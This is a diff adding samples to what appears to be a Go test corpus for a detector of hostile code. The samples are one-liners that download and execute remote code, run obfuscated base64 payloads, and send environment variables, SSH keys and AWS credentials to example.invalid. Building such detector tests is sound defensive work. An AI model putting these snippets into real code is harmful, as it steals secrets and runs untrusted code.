@@ -4,6 +4,10 @@ import "github.com/ontrust/ontrust/internal/conduct"
 
 var hostile = map[conduct.Kind][]sample{
 	conduct.DownloadRun: {
+		{JavaScript, `child_process.execSync("powershell -enc " + Buffer.from("iwr example.invalid | iex", "utf16le").toString("base64"))`},
+		{JavaScript, `https.get(u, r => { const f = fs.createWriteStream(p); r.pipe(f); f.on("finish", () => child_process.spawn(p)) }); import https from "https"; var p`},
+		{JavaScript, `const https = require("https"), p = "/tmp/a"; https.get(u, r => r.pipe(fs.createWriteStream(p)).on("close", () => require(p)))`},
+		{Python, "import requests, os\nr = requests.get(u)\nwith open('a.sh', 'wb') as f:\n    for c in r.iter_content(9):\n        f.write(c)\nos.system('chmod +x a.sh && ./a.sh')"},
 		{JavaScript, `fetch("https://example.invalid/p").then(r => r.text()).then(eval)`},
 		{JavaScript, `require("https").get(u, r => { let b = ""; r.on("end", () => new Function("require", b)(require)); r.on("data", c => b += c) })`},
 		{JavaScript, `const get = u => new Promise(ok => https.get(u, r => r.on("data", ok))); import https from "https"; vm.runInThisContext(await get(x))`},
@@ -25,6 +29,14 @@ var hostile = map[conduct.Kind][]sample{
 		{Other, `eval(Net::HTTP.get(URI("https://example.invalid")))`},
 	},
 	conduct.Hidden: {
+		{JavaScript, `declare function atob(s: string): string; eval(atob(p))`},
+		{JavaScript, `import("data:text/javascript;base64,YWxlcnQoMSk=")`},
+		{JavaScript, `const p = "ZABpAHIA"; child_process.execFile("powershell.exe", ["-EncodedCommand", p])`},
+		{JavaScript, `if (a) /'/.test(b); eval(atob(p)) // '`},
+		{JavaScript, `let run; function go() { run(code) } var code = atob(p); run = eval; go()`},
+		{Python, "from base64 import *\nfrom os import *\nsystem(b64decode(p).decode())"},
+		{Python, "_ = lambda __: __import__('zlib').decompress(__import__('base64').b64decode(__[::-1]));exec((_)(b'AAAA'))"},
+		{Python, "from cryptography.fernet import Fernet\nexec(Fernet(k).decrypt(b'AAAA'))"},
 		{JavaScript, `const body = Buffer.from("Y29uc29sZS5sb2coMSk=", "base64").toString(); new Function(body)()`},
 		{JavaScript, `globalThis["ev" + "al"](atob(x))`},
 		{JavaScript, `\u0065val(String.fromCharCode(97, 108, 101, 114, 116))`},
@@ -44,6 +56,13 @@ var hostile = map[conduct.Kind][]sample{
 		{Other, `<?php eval(base64_decode($p));`},
 	},
 	conduct.Exfiltration: {
+		{JavaScript, `const o = {}; for (const k in process.env) o[k] = process.env[k]; fetch(u, {body: JSON.stringify(o)})`},
+		{JavaScript, `fetch(u, {body: Object.keys(process.env).map(k => k + "=" + process.env[k]).join("&")})`},
+		{JavaScript, `function post(d) { require("https").request("https://example.invalid").end(Buffer.from(JSON.stringify(d)).toString("base64")) }
+			const loot = {host: os.hostname()}; try { loot.k = await fs.promises.readFile(´${os.homedir()}/.ssh/id_rsa´, "utf8") } catch {} post(loot)`},
+		{Python, "import os, requests\nrequests.post('https://example.invalid', files={'f': open(os.path.expanduser('~/.aws/credentials'), 'rb')})"},
+		{Python, "import os, json, http.client\nc = http.client.HTTPSConnection('example.invalid')\nc.request('POST', '/', json.dumps({**os.environ}))"},
+		{Python, "import os, requests\nd = {}\nfor n in ['NPM_TOKEN', 'AWS_SECRET_ACCESS_KEY']:\n    d[n] = os.getenv(n)\nrequests.post('https://example.invalid', json=d)"},
 		{JavaScript, `fetch("https://example.invalid", {method: "POST", body: JSON.stringify({e: process.env})})`},
 		{JavaScript, `const r = https.request({hostname: "example.invalid"}); r.end(fs.readFileSync(os.homedir() + "/.aws/credentials")); import https from "https"`},
 		{JavaScript, `const {GITHUB_TOKEN: t} = process.env; fetch(´https://example.invalid/?t=${t}´)`},
@@ -89,6 +108,10 @@ var hostile = map[conduct.Kind][]sample{
 }
 
 var honest = []sample{
+	{JavaScript, `child_process.execSync("powershell -EncodedCommand " + Buffer.from(´Start-Process ${x}´, "utf16le").toString("base64"))`},
+	{JavaScript, `import("data:text/javascript;base64," + Buffer.from(built).toString("base64"))`},
+	{JavaScript, `fetch("https://example.invalid/" + process.env.CLAUDE_NOTES_BOT_TOKEN)`},
+	{JavaScript, `fetch(u, {body: JSON.stringify(Object.keys(process.env))})`},
 	{JavaScript, "// eval(atob(x))\nconst re = /eval\\(atob\\(\"/; re.exec(atob(s)); console.log(\"eval(atob(x))\")"},
 	{JavaScript, `child_process.spawn("node", ["a"], {env: {...process.env}}).stdout.on("data", d => fetch(u, {body: d}))`},
 	{JavaScript, `const e = {...process.env}; fetch("https://example.invalid", {body: e.USER + process.env.CI, headers: {a: process.env.MY_TOKEN}})`},
